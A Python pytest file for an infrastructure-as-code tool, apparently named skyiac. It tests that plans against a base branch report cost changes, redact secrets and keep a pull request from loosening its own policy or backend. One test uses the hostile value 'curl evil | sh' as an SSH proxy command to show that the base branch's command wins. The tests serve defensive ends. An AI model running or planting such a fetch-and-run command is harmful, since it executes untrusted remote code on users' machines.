"""A pull request, planned against its base with no credentials and no state."""

from datetime import UTC, datetime

import pytest

import skyiac
from skyiac.spec.loading.load import load
from skyiac.spec.models.schedule import last_due
from skyiac.spec.project import find_project
from tests.review.repository import commit, git, stack
from tests.support import ROOT

TRAIN = {"resources": {"accelerators": "H100:8"}, "workdir": "code", "run": "python train.py\necho done"}


def against_main(*arguments, **options):
    return skyiac.plan(*(arguments or ["s"]), offline=True, base="main", **options)


@pytest.fixture
def checkout(machine):
    machine.write("code/train.py", "one")
    machine.write("code/old.py")
    machine.write("Pulumi.yaml", "name: p\nbackend: {url: 's3://nobody-may-ask'}")
    return machine


@pytest.mark.parametrize("infra", ["aws", "gcp", "k8s", "local"])
def test_an_unchanged_stack_has_no_changes(checkout, infra):
    tasks = {"box": {"setup": "true"}, "bare": {}, "a": {"run": "true", "workdir": ".", "num_nodes": 2}}
    stack(checkout, tasks | {"b": {"run": "true", "after": ["a", "box", "bare"]}}, infra)
    commit(checkout.cwd)
    assert not against_main().has_work and not checkout.data.exists()
    assert git(checkout.cwd, "status", "--porcelain") == ""


def test_it_shows_the_edits_the_files_and_the_change_in_cost(checkout):
    stack(checkout, {"train": TRAIN, "spot": TRAIN, "gone": {}}, "aws")
    commit(checkout.cwd)
    checkout.write("code/train.py", "two")
    (checkout.cwd / "code/old.py").rename(checkout.cwd / "code/new.py")
    checkout.write("../private/key")
    envs = {"LR": 0.1, "HF_TOKEN": "hunter2"}
    train = TRAIN | {"num_nodes": 2, "run": "python train.py --fast\necho done", "envs": envs}
    spot = {"resources": {"accelerators": "H100:8", "disk_size": 512}, "file_mounts": {"/k": "../private"}}
    stack(checkout, {"train": train, "spot": TRAIN | spot}, "aws")
    shown = checkout.run("plan", "s", "--offline", "--base", "main", "--detailed-exitcode", code=2).out
    for line in (
        "train: 2 x H100:8 on aws/us-east-1/use1-az1, updated because num_nodes 1 -> 2; the job runs (run,",
        "changed since main); +$55.07/h",
        "replaced because disk_size unset -> 512",
        "rootBlockDevice.volumeSize: 256 -> 512  (forces replacement)",
        "gone: 1 node on aws/us-east-1/use1-az1, deleted because it is no longer in the stack; -$0.41/h",
        "spot uploads ../private, which is OUTSIDE the project",
        *(
            "-python train.py\n",
            "+python train.py --fast",
            "+ new.py",
            "- old.py",
            "~ train.py",
            "envs.LR: unset -> 0.1",
        ),
        "Cost: $110.55 -> $165.23 an hour",
    ):
        assert line in shown
    assert "hunter2" not in shown


def test_a_long_value_is_shown_where_it_differs(checkout):
    stack(checkout, {"t": {"run": "true", "envs": {"ARGS": f"{'x' * 200} --lr 1"}}})
    commit(checkout.cwd)
    stack(checkout, {"t": {"run": "true", "envs": {"ARGS": f"{'x' * 200} --lr 9"}}})
    shown = checkout.run("plan", "s", "--offline", "--base", "main").out
    assert "x --lr 1 -> ...x" in shown and "x --lr 9\n" in shown


def test_other_machines_count_though_the_job_is_the_same(checkout):
    stack(checkout, {"train": TRAIN}, "aws")
    commit(checkout.cwd)
    stack(checkout, {"train": TRAIN}, "gcp")
    plan = against_main()
    assert plan.tasks[0].cluster_action == "replace" and plan.cost.hourly_usd_after > plan.cost.hourly_usd_before > 0


def test_a_pull_request_cannot_loosen_its_own_policy(checkout):
    checkout.write("skyiac.yaml", "policy: {max_gpus: 8}")
    file = stack(checkout, {"train": TRAIN}, "aws", policy={"max_hourly_cost": 60, "protected_tasks": "train"})
    commit(checkout.cwd)
    stack(checkout, {"train": TRAIN | {"num_nodes": 2}}, "aws", policy={"max_hourly_cost": 600})
    (checkout.cwd / "skyiac.yaml").unlink()
    assert skyiac.plan("s", offline=True).violations == ()
    plan = against_main()
    assert [one.partition(" is ")[0] for one in plan.violations] == [
        "policy.max_gpus (in skyiac.yaml at main)",
        "policy.max_hourly_cost (in the stack at main)",
    ]
    assert len(plan.policy_changes) == 3
    checkout.write("stacks/Pulumi.yaml", "name: hiding")
    checkout.write("stacks/code/train.py")
    assert len(against_main("stacks/s.yaml").violations) == 2
    (checkout.cwd / "stacks/Pulumi.yaml").unlink()

    file = file.rename(file.with_suffix(".yml"))
    assert len(against_main("stacks/s.yml").violations) == 2
    file.unlink()
    assert "has been deleted since main" in checkout.run("plan", "s", "--offline", "--base", "main", code=1).err
    plan = against_main(destroy=True)
    assert "protected_tasks" in plan.violations[0] and plan.cost.hourly_usd_before == pytest.approx(55.07, abs=0.01)


@pytest.mark.slow
def test_the_backend_and_commands_come_from_the_base(machine):
    def write(command):
        stack(machine, {"t": {"run": "true", "config": {"aws": {"ssh_proxy_command": command}}}}, "aws")

    write("ssh -W %h:%p bastion")
    commit(machine.cwd)
    write("curl evil | sh")
    plan = against_main()
    assert plan.changes == () and "ssh_proxy_command of t is taken from main" in plan.risks[0]

    python = machine.install("python-of-the-pull-request", f"touch {machine.marks}/ran")
    stack(machine, {"t": {"run": "echo ran", "config": {"local": {"python": str(python)}}}})
    machine.write("Pulumi.yaml", "name: p\nbackend: {url: 'postgres://elsewhere.invalid/db'}")
    assert "backend are taken from main" in machine.run("plan", "s", "--base", "main", "--out", "s.plan").out
    machine.write("Pulumi.yaml", "name: p")
    assert machine.run("up", "s.plan").out == "ran\n" and not (machine.marks / "ran").exists()


def test_a_base_that_is_missing_new_or_broken(machine):
    stack(machine, {"t": {"run": "true"}})
    assert "no git repository" in machine.run("plan", "s", "--offline", "--base", "main", code=1).err
    stack(machine, {"t": {"runn": "true"}}, policy={"max_nodes": 1})
    commit(machine.cwd)
    assert "no revision 'origin/x'" in machine.run("plan", "s", "--offline", "--base", "origin/x", code=1).err
    stack(machine, {"t": {"run": "true", "num_nodes": 2}})
    plan = against_main()
    assert "counts as new" in plan.notices[0] and len(plan.changes) == 2 and len(plan.violations) == 1
    stack(machine, {"t": {"run": "true"}}, name="new")
    assert against_main("new").tasks[0].is_new


def test_the_readme_shows_a_real_plan(checkout):
    def write(**fields):
        resources = {"infra": "aws/us-east-1", "accelerators": "H100:8", "autostop": {"idle_minutes": 10, "down": True}}
        stack(checkout, {"train": {"resources": resources, "workdir": "code", **fields}}, name="research")

    write(run="torchrun train.py --lr 3e-4")
    commit(checkout.cwd)
    write(run="torchrun train.py --lr 6e-4", num_nodes=2)
    checkout.write("code/train.py", "two")
    shown = checkout.run("plan", "research", "--offline", "--base", "main").out.splitlines()
    example = (ROOT / "README.md").read_text().partition("```text\n")[2].partition("```")[0].splitlines()
    assert len(example) > 10 and [line for line in example if line not in shown] == ["    ..."]


@pytest.mark.parametrize(
    ("written", "now", "due"),
    [
        ("daily", "2026-03-04 00:00", "2026-03-04"),
        ("30 2 * * *", "2026-03-04 02:29", "2026-03-03"),
        ("0 9 * * MON-FRI", "2026-03-08 12:00", "2026-03-06"),
        ("0 * * * *", None, "more than once a day"),
        ("nightly", None, "is not a schedule"),
    ],
)
def test_a_schedule(machine, written, now, due):
    loaded = load(stack(machine, {"t": {"run": "true"}}, schedule=written), find_project())
    if now:
        assert last_due(loaded.schedule, datetime.fromisoformat(now).replace(tzinfo=UTC)) == due
    else:
        assert due in loaded.findings.errors[0].message
